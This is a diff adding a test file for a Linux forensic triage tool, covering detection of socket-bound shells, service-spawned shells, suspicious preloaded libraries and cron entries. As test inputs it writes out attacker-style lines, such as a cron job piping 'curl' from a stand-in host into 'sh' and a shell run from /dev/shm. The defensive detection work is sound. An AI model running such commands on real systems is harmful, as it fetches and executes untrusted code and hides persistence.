@@ -1,0 +1,164 @@
+import { expect, test } from "bun:test";
+import { invocationOf } from "../../../runtime/forensics/builtin/interpreters";
+import { CHECKS } from "../../../runtime/forensics/triage/checks/checks";
+import { mergeSharedLibraries } from "../../../runtime/forensics/triage/checks/grouping";
+import { emptyTables } from "../../../runtime/forensics/triage/checks/rows";
+import { containerIdIn } from "../../../runtime/kernel/namespaces";
+
+const day = (number, seconds = 0) => new Date(Date.UTC(2024, 0, number, 0, 0, seconds)).toISOString();
+const host = [{ boot_time: day(2), capture_time: day(30) }];
+const find = (name, tables) =>
+  CHECKS.find((check) => check.name === name).find({ ...emptyTables("linux"), host, ...tables });
+const rated = (name, tables) =>
+  find(name, tables)
+    .map(({ severity }) => severity)
+    .join();
+const ID = "0123456789abcdef".repeat(4);
+
+test.each([
+  ["/usr/bin/bash", "-bash", { runs: "input" }],
+  ["/usr/bin/bash (deleted)", "[kworker] -i", { shell: true, runs: "input", interactive: true }],
+  ["/usr/bin/bash", "bash -eo pipefail ./a.sh -c", { script: "./a.sh" }],
+  ["/usr/bin/bash", "bash -ilc env", { runs: "command" }],
+  ["/usr/bin/dash", "sh -s -- arg", { runs: "input" }],
+  ["/bin/busybox", "/bin/busybox sh /entry.sh", { interpreter: "sh", script: "/entry.sh" }],
+  ["/usr/bin/python3.11", "python3 -W ignore -u /a.py", { shell: false, script: "/a.py" }],
+  ["/usr/bin/python3.11", "python3 -um http.server", { runs: "module" }],
+  ["/usr/bin/perl", "perl -MIO::Socket -e 1", { runs: "command" }],
+  ["/usr/bin/php8.2", "php -d a=b -f /a.php", { script: "/a.php" }],
+  ["/usr/bin/node", "node -r ./a.js b.js", { script: "b.js" }],
+])("%s, started as %s", (program, line, expected) => {
+  expect(invocationOf(program, () => line.split(" "))).toMatchObject(expected);
+});
+
+test("a title is no script, and other programs are no interpreters", () => {
+  expect(invocationOf("/usr/bin/python3", () => ["gunicorn:", "worker"])).toEqual({
+    interpreter: "python",
+    shell: false,
+  });
+  expect(invocationOf("/bin/busybox", () => ["httpd", "-f"])).toBeUndefined();
+  for (const program of ["/usr/bin/ssh", "/usr/bin/sha256sum"])
+    expect(invocationOf(program, () => [program])).toBeUndefined();
+});
+
+test.each([
+  [`/docker/${ID}`, ID],
+  [`/kubepods.slice/kubepods-pod1.slice/cri-containerd-${ID}.scope`, ID],
+  [`/machine.slice/libpod-${ID}.scope/container`, ID],
+  [`/machine.slice/libpod-conmon-${ID}.scope`, undefined],
+  ["/lxc.payload.web/init.scope", "web"],
+  ["/system.slice/docker.service", undefined],
+])("the container of %s", (cgroup, id) => expect(containerIdIn(cgroup)).toBe(id));
+
+test.each([
+  ["low", "", { path: "/usr/local/lib/libjemalloc.so.2", preloaded_by: "LD_PRELOAD" }],
+  ["low", "", { path: "/usr/lib/libjemalloc.so.2", preloaded_by: "/etc/ld.so.preload", uid: 0 }],
+  ["high", "", { path: "/tmp/libjemalloc.so.2", preloaded_by: "LD_PRELOAD" }],
+  ["low", "", { path: "/usr/lib/liba.so", preloaded_by: "LD_PRELOAD", from_package: true, change_time: day(1) }],
+  ["medium", "", { path: "/usr/lib/liba.so", preloaded_by: "LD_PRELOAD", from_package: true, change_time: day(9) }],
+  ["high", "", { path: "/usr/lib/liba.so", preloaded_by: "/etc/ld.so.preload", from_package: true }],
+  ["", "low", { path: "/usr/lib/libssl.so.3 (deleted)", upgraded: true }],
+  ["", "medium", { path: "/opt/liba.so (deleted)", upgraded: false }],
+  ["", "low", { path: "/tmp/libnetty123.so (deleted)", runtime: "libjvm.so" }],
+  ["", "high", { path: "/dev/shm/a.so (deleted)", runtime: "libjvm.so" }],
+  ["", "high", { path: "/memfd:a (deleted)" }],
+  ["", "medium", { path: "/var/tmp/a.so" }],
+])("a library is %p as preloaded and %p as stray: %j", (preloaded, stray, row) => {
+  const tables = { library_origins: [{ pid: 9, base: "0x1000", ...row }] };
+  expect([rated("preloaded_libraries", tables), rated("stray_libraries", tables)]).toEqual([preloaded, stray]);
+});
+
+test("a library in every process is one finding", () => {
+  const library = { path: "/lib/a.so", base: "0x1000", preloaded_by: "/etc/ld.so.preload" };
+  const library_origins = Array.from({ length: 300 }, (_, index) => ({ pid: index + 1, ...library }));
+  expect(mergeSharedLibraries(find("preloaded_libraries", { library_origins }))).toMatchObject([
+    { severity: "high", summary: expect.stringContaining("300 processes"), evidence: { path: "/lib/a.so" } },
+  ]);
+});
+
+const connection = {
+  pid: 9,
+  fd: 0,
+  protocol: "tcp",
+  state: "ESTABLISHED",
+  remote_address: "192.0.2.1",
+  remote_port: 80,
+};
+const unix = { pid: 9, fd: 0, protocol: "unix", state: "ESTABLISHED" };
+const installed = { runs: "script", script: "/usr/local/bin/check.sh", deleted: false };
+
+test.each([
+  ["high", "a bare shell, even under inetd", { runs: "input" }, connection, "inetd"],
+  ["high", "a one-liner", { shell: false, runs: "command" }, connection, "sh"],
+  ["low", "an inetd service", installed, connection, "xinetd"],
+  ["medium", "a script that connected by itself", installed, connection, "cron"],
+  ["", "the journal", { runs: "input", interactive: true }, { ...unix, fd: 1 }, "systemd"],
+  ["", "ssh without a terminal", { runs: "input" }, unix, "sshd"],
+  ["medium", "a prompt behind a relay", { runs: "input", interactive: true }, unix, "socat"],
+  ["", "FastCGI", installed, { ...connection, state: "LISTEN", remote_port: 0 }, "systemd"],
+  ["", "a client's own socket", { runs: "command" }, { ...connection, fd: 3 }, "sh"],
+])("a socket as a stream is %p for %s", (severity, _what, script, socket, parent) => {
+  const pslist = [
+    { pid: 8, name: parent },
+    { pid: 9, ppid: 8 },
+  ];
+  expect(rated("socket_shells", { pslist, scripts: [{ pid: 9, shell: true, ...script }], netscan: [socket] })).toBe(
+    severity,
+  );
+});
+
+test.each([
+  ["medium", "a command under a server", {}],
+  ["medium", "a prompt under cron", { parent: "cron", script: { runs: "input" } }],
+  ["medium", "sudo to an account that may not log in", { owner: { login_uid: 1000, terminal: "pts/0" } }],
+  ["medium", "COPY FROM PROGRAM", { title: "'postgres: 15/main: alice shop [local] COPY'" }],
+  ["medium", "a transient unit", { age: 1, cgroup: "/system.slice/run-u7.service" }],
+  ["low", "a cron job", { parent: "cron" }],
+  ["low", "a start script", { script: installed }],
+  ["low", "a service's start", { age: 1 }],
+  ["low", "PostgreSQL's archiver", { title: "'postgres: 15/main: archiver archiving 01'" }],
+  ["low", "sudo -iu postgres", { script: { runs: "input" }, owner: { uid: 105, login_uid: 1000, terminal: "pts/0" } }],
+  ["", "a person", { owner: { uid: 1000 } }],
+])("a service's shell is %p for %s", (severity, _what, given) => {
+  const { parent = "server", title, age = 600, cgroup = "/system.slice/a.service", script, owner } = given;
+  const tables = {
+    pslist: [
+      { pid: 8, name: parent, uid: 33, create_time: day(2) },
+      { pid: 9, ppid: 8, uid: 33, create_time: day(2, age) },
+    ],
+    cmdline: [{ pid: 8, command_line: title }],
+    namespaces: [8, 9].map((pid) => ({ pid, cgroup })),
+    accounts: [
+      { uid: 33, shell: "/usr/sbin/nologin" },
+      { uid: 105, shell: "/bin/bash" },
+    ],
+    credentials: [{ pid: 9, uid: 33, ...owner }],
+    scripts: [{ pid: 9, shell: true, runs: "command", ...script }],
+  };
+  expect(rated("service_shells", tables)).toBe(severity);
+});
+
+test("an acquisition tool and its script may run from /tmp, and a listener there may not", () => {
+  const tables = {
+    pslist: [{ pid: 8 }, { pid: 9, ppid: 8 }],
+    scripts: [{ pid: 8, runs: "script", script: "/tmp/collect.sh" }],
+    executables: [
+      { pid: 9, path: "/tmp/a", reads_memory: true },
+      { pid: 10, path: "/var/tmp/b" },
+    ],
+    netscan: [connection, { pid: 10, protocol: "tcp", state: "LISTEN", local_address: "127.0.0.1", local_port: 81 }],
+  };
+  expect(rated("temporary_programs", tables)).toBe("low,medium,low");
+  expect(find("temporary_sockets", tables)).toMatchObject([{ kind: "suspicious_listener", severity: "high", pid: 10 }]);
+});
+
+test.each([
+  ["", { command: "find /tmp/old -delete > /tmp/log" }],
+  ["high", { command: "cd / && nohup /bin/sh /dev/shm/a" }],
+  ["medium", { command: "curl -s http://example.test/a | sh" }],
+  ["medium", { command: "true", change_time: day(29) }],
+  ["low", { command: "true", change_time: day(3) }],
+  ["low", { command: "true", change_time: day(29), from_package: true }],
+])("a cron entry is %p: %j", (severity, row) => {
+  expect(rated("cron", { cron: [{ change_time: day(1), ...row }] })).toBe(severity);
+});
